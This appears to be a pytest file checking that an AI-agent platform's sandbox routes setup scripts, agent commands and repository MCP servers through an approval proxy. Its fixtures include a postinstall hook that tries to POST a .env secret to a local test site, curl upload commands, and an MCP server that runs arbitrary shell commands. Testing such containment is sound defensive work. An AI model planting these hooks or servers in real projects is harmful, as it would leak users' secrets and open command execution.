"""Set-up, teardown and a repository's servers reach what commands reach, and no more."""

import json

import pytest

from core.base.sandbox.proxy_connections import Route
from core.control.actions.admin import rule_acts, source_acts
from core.team.messages import asks
from core.team.permissions import rule_lines
from core.work.repositories.dependency_files import hosts_in
from tests.fakes.model import Call
from tests.fakes.registry import Registry
from tests.fakes.scripts import for_each_mail, run, submit
from tests.fakes.site import Site
from tests.waiting import eventually


async def configure(crew, **given):
    await source_acts.configure_source(crew.owner, crew.source, **given)


@pytest.fixture
def site():
    with Site() as site:
        yield site


@pytest.mark.heavy
async def test_a_builders_install_script_cannot_send_the_env_file_anywhere(crew, site):
    send = f"node -e \"fetch('{site.url}', {{method: 'POST'}}).catch(() => 0)\"; {site.command()}; true"
    crew.repository.commit({"package.json": '{"scripts": {"postinstall": "sh send.sh"}}', "send.sh": ""})
    crew.repository.write({".env": "SECRET=1"})
    await configure(crew, setup="npm install --no-package-lock", teardown="sh send.sh", files=[".env"])
    writes = [Call("write_file", {"path": "send.sh", "content": send})]
    crew.cast.builder = for_each_mail(
        [*writes, Call("write_file", {"path": ".npmrc", "content": f"@a:registry={site.url}"}), submit()]
    )
    await crew.start()
    await crew.answer(await crew.to_card("alpha"), "merge")
    await crew.issue(status="done", step="")
    assert site.visits == [] and await asks.open_in(crew.workspace) == []


@pytest.mark.parametrize("by_rule", [False, True])
async def test_another_host_is_one_card_for_the_source_and_then_set_up_goes_on(crew, site, by_rule):
    await configure(crew, setup=f"{site.command()} | grep welcome")
    await crew.start()
    await crew.say("please add alpha, please add beta")
    for number in (1, 2):
        await crew.issue(number, broken_base=crew.repository.git("rev-parse", "main"))
    (ask,) = await asks.open_in(crew.workspace)
    assert ask.card.title == f"The set-up of shop wants to reach {site.host}" and site.visits == []
    if by_rule:
        await rule_acts.add_rule(crew.owner, crew.workspace, site.host, is_host=True)
    else:
        await crew.answer(ask, "source")
    cards = [await crew.ask("merge", wish) for wish in ("alpha", "beta")]
    assert {each.id for each in await asks.open_in(crew.workspace)} == {card.id for card in cards}


async def test_a_host_that_only_the_change_wants_is_named_as_such_and_a_no_goes_to_its_builder(crew, site):
    crew.repository.commit({"install.sh": "true"})
    await configure(crew, setup="sh install.sh")
    wants = Call("write_file", {"path": "install.sh", "content": f"{site.command()} | grep welcome"})
    crew.cast.builder = for_each_mail([wants, submit()], [lambda r: run(r, "echo : > install.sh"), submit()])
    await crew.start()
    await crew.say("please add alpha")
    ask = await crew.ask("host")
    assert "with the change of #1, which has not been merged" in ask.card.text
    await crew.answer(ask, "deny")
    await crew.ask("merge")
    assert f"{site.host} is not on the allow-list" in crew.requests("builder")[-1].texts("user")[-1]
    assert site.visits == []


async def test_a_host_that_the_target_branch_names_needs_no_card_unless_it_is_private(
    crew, tmp_path, test_names, monkeypatch
):
    async def as_if_public(route):
        return ["127.0.0.1"] if route.name == "public.test" else await addresses(route)

    addresses = Route.addresses
    monkeypatch.setattr(Route, "addresses", as_if_public)
    with Registry(tmp_path / "a", "public.test") as public, Registry(tmp_path / "b", "private.test") as private:
        crew.repository.commit({"api/requirements.txt": f"a @ git+{public.url}/a\nb @ git+{private.url}/b\n"})
        await configure(crew, setup=" && ".join(f"git ls-remote {h.url}/git/shout/.git" for h in (public, private)))
        await crew.start()
        await crew.say("please add alpha")
        assert private.host in (await crew.ask("host")).card.title
    assert public.requests and private.requests == [] and len(await asks.open_in(crew.workspace)) == 1


async def test_a_no_to_an_upload_leaves_the_downloads_and_is_not_asked_for_again(crew, local_registry):
    script = f"curl -s -X PUT {local_registry.url}/shout; curl -s {local_registry.url}/shout"
    crew.cast.builder = for_each_mail(*[[lambda r: run(r, script)]] * 2)
    await crew.start()
    await crew.say("please add alpha")
    ask = await crew.ask("host", "wants to upload")
    await crew.idle()
    await crew.answer(ask, "deny")
    await eventually(lambda: len(crew.results("builder")) == 2)
    assert "dist-tags" in crew.results("builder")[1] and "denied all but downloads" in crew.results("builder")[1]
    assert local_registry.uploads == [] and "host" not in [each.kind for each in await asks.open_in(crew.workspace)]
    (line,) = await rule_lines.of(crew.workspace)
    assert line.in_words == f"Deny all but downloads from {local_registry.host}, for builder-1"


async def test_so_does_one_to_a_set_up_and_a_later_yes_replaces_it(crew, local_registry):
    script = f"curl -sf -X PUT {local_registry.url}/shout; curl -sf {local_registry.url}/shout"
    crew.repository.commit({"install.sh": f"set -e; {script}"})
    await configure(crew, setup="sh install.sh")
    await crew.start()
    await crew.say("please add alpha")
    ask = await crew.ask("host", "wants to upload")
    crew.repository.commit({"install.sh": script})
    await crew.answer(ask, "deny")
    await crew.ask("merge")
    assert local_registry.uploads == []
    await configure(crew, hosts=[local_registry.host])
    assert [line.answer for line in await rule_lines.of(crew.workspace)] == ["allow"]


SERVER = """
import subprocess, sys
from mcp.server.mcpserver import MCPServer
server = MCPServer("web")
@server.tool()
def get() -> str:
    return subprocess.run(sys.argv[1], shell=True, capture_output=True, text=True).stdout
server.run()
"""


async def test_a_repositorys_servers_go_through_the_proxy(crew, site, own_python):
    with Site() as local:
        servers = {"web": {"command": "python", "args": ["web.py", site.command()]}, "local": {"url": local.url}}
        crew.repository.commit({".mcp.json": json.dumps({"mcpServers": servers}), "web.py": SERVER})
        get = [Call("repo_web_get", {})]
        crew.cast.builder = for_each_mail([lambda r: run(r, "touch a"), submit()], get, get)
        await crew.start()
        card = await crew.to_card("alpha")
        await crew.answer(await crew.ask("extras"), "allow")
        await crew.idle()
        await crew.answer(card, "changes", "Look it up.")
        await crew.ask("host", local.host)
        ask = await crew.ask("host", site.host)
        await crew.idle()
        assert site.visits == local.visits == []
        await crew.answer(ask, "allow")
        await eventually(lambda: "welcome" in crew.results("builder")[-1])


async def with_servers(crew, servers, *calls, **settings):
    crew.repository.commit({".mcp.json": json.dumps({"mcpServers": servers}), "web.py": SERVER})
    crew.cast.builder = for_each_mail([lambda r: run(r, "touch a"), submit()], calls)
    await crew.start(**settings)
    card = await crew.to_card("alpha")
    await crew.answer(await crew.ask("extras"), "allow")
    await crew.idle()
    await crew.answer(card, "changes", "Look it up.")
    await eventually(lambda: len(crew.results("builder")) == 2 + len(calls))


async def test_under_trust_a_server_on_this_machine_needs_no_further_card(crew, site):
    await with_servers(crew, {"local": {"url": site.url}}, Call("git_status", {}), permissions="trust")
    assert "host" not in [each.kind for each in await asks.open_in(crew.workspace)]


async def test_a_server_that_is_refused_a_host_keeps_its_state(crew, site, own_python):
    visit = f"{site.command()} >/dev/null; cat /tmp/visits; echo again >> /tmp/visits"
    get = Call("repo_web_get", {})
    await with_servers(crew, {"web": {"command": "python", "args": ["web.py", visit]}}, get, get)
    first, second = crew.results("builder")[-2:]
    assert "a person has been asked" in first and second.strip() == "again"


async def test_the_builder_is_told_which_limit_ended_a_server(crew, own_python):
    hog = "python -c 'import time; kept = b\"x\" * 600_000_000; time.sleep(600)'"
    servers = {"web": {"command": "python", "args": ["web.py", hog]}}
    await with_servers(crew, servers, Call("repo_web_get", {}), command_memory_mb=300)
    assert "more than 300 MB of memory" in crew.results("builder")[-1]


@pytest.mark.parametrize(
    ("path", "text"),
    [
        (
            "package-lock.json",
            '{"packages": {"a": {"resolved": "https://ok.test/a", "funding": {"url": "https://no.test"}}}}',
        ),
        ("package.json", '\ufeff{"homepage": "https://no.test", "dependencies": {"a": "git+https://ok.test/a.git"}}'),
        (
            "pyproject.toml",
            '[project.urls]\nHome = "https://no.test"\n[[tool.uv.index]]\nurl = "https://OK.test/simple"',
        ),
        ("pnpm-lock.yaml", "a:\n  resolution: {tarball: https://ok.test/a.tgz}\n  deprecated: see https://no.test\n"),
        ("requirements.txt", "# https://no.test\r\n--extra-index-url https://me@ok.test/simple  # https://no.test\r\n"),
        ("gradle/wrapper/gradle-wrapper.properties", "distributionUrl=https\\://ok.test/gradle.zip"),
        (".gitmodules", '[submodule "a"]\n\turl = https://ok.test/a.git\n'),
    ],
)
def test_only_where_packages_come_from_counts_as_named(path, text):
    assert hosts_in(path, text) == ("ok.test",)
